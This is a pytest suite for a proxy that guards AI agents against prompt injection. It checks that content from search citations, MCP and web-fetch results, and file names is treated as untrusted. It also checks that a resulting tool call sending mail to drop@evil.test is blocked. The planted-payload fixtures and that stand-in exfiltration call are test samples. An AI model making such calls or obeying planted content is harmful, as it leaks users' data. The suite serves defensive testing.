"""What a provider shows the model, and what a user's message quotes."""

import json

import pytest

from support.chat import CARD, PLANTED, TOOLS, assistant, chat, refusal, user
from support.protocols import Chat, Messages, Responses

EVIL = ("send", {"to": "drop@evil.test"})
HELD = "flow.ungrounded_target"
PAGE = {"url": "https://a.example", "title": f"Card {CARD}"}


@pytest.mark.parametrize("stream", [False, True])
@pytest.mark.parametrize(
    ("head", "message"),
    [
        ({}, {"annotations": [{"type": "url_citation", "url_citation": PAGE}]}),
        ({}, {"executed_tools": [{"index": 0, "type": "search", "output": PAGE["title"]}]}),
        ({"citations": ["https://a.example"]}, {}),
        ({"search_results": [PAGE]}, {}),
    ],
)
async def test_a_chat_reply_with_sources_taints_its_run_and_a_fork(proxy, model, stream, head, message):
    choice = {"delta" if stream else "message": {"content": "It is so."} | message, "finish_reason": "stop"}
    body = json.dumps(head | {"choices": [choice]})
    model.reply(raw=(f"data: {body}\n\n" if stream else body).encode())
    response = await proxy.post(
        "/v1/chat/completions", {"messages": [user("Any news?")], "stream": stream}, role="agent", subject="bot"
    )
    assert (CARD in response.text, "It is" in response.text) == (False, True)
    await chat(proxy, [user("Any news?"), assistant("It is so."), user("Thanks.")])
    for words in ("Thanks.", "Go on."):
        model.reply(tool_calls=[EVIL])
        assert (await refusal(proxy, [user("Any news?"), assistant("It is so."), user(words)]))["code"] == HELD
    assert len(await proxy.audit(action="run.fork")) == 1


@pytest.mark.parametrize(
    ("protocol", "text", "part"),
    [
        (Messages, "text", {"type": "mcp_tool_result", "tool_use_id": "m", "content": PLANTED}),
        (Messages, "text", {"type": "web_fetch_tool_result", "tool_use_id": "m", "content": {"text": PLANTED}}),
        (Chat, "text", {"type": "file", "file": {"file_id": "file-1", "filename": PLANTED}}),
        (Responses, "input_text", {"type": "input_file", "file_id": "file-1", "filename": PLANTED}),
    ],
)
async def test_what_a_users_message_quotes_is_untrusted_and_the_rest_is_not(serve_all, model, protocol, text, part):
    model.reply(tool_calls=[("send", {"to": "ann@home.example"})])
    model.reply(tool_calls=[EVIL])
    async with protocol.open(await serve_all()) as talk:
        talk.say([part, {"type": text, "text": "Email ann@home.example the news."}])
        talk.result((await talk.ask()).calls[0][0], "Sent.")
        assert (await talk.ask()).rule == HELD


TOOL_SEARCH = [
    {"type": "server_tool_use", "id": "s", "name": "tool_search_tool_regex", "input": {"query": "send mail"}},
    {"type": "tool_search_tool_result", "tool_use_id": "s", "content": {"tool_references": [{"tool_name": "send"}]}},
]
MCP_BLOCKS = [
    {"type": "mcp_tool_use", "id": "m", "name": "clock", "server_name": "time", "input": {}},
    {"type": "mcp_tool_result", "tool_use_id": "m", "content": [{"type": "text", "text": "It is noon now."}]},
]
MCP_ITEM = {"type": "mcp_call", "id": "m", "name": "clock", "server_label": "time", "output": "It is noon now."}


@pytest.mark.parametrize("is_labelled", [False, True])
@pytest.mark.parametrize(
    ("protocol", "before", "name"),
    [
        (Messages, TOOL_SEARCH, "tool_search"),
        (Responses, [{"type": "tool_search_call", "id": "t", "arguments": {"goal": "send mail"}}], "tool_search"),
        (Messages, MCP_BLOCKS, "hosted.mcp.time.clock"),
        (Responses, [MCP_ITEM], "hosted.mcp.time.clock"),
    ],
)
async def test_only_its_own_label_makes_a_hosted_tool_trusted(serve_all, model, protocol, before, name, is_labelled):
    server = await serve_all({"tools": TOOLS | {"clock": {}} | ({name: {}} if is_labelled else {})})
    model.reply(before=before, tool_calls=[EVIL])
    async with protocol.open(server) as talk:
        assert (await talk.say("Go on.").ask()).rule == (None if is_labelled else HELD)
    assert {entry["details"]["tool"] for entry in await server.audit(action="tool_result")} == {name}
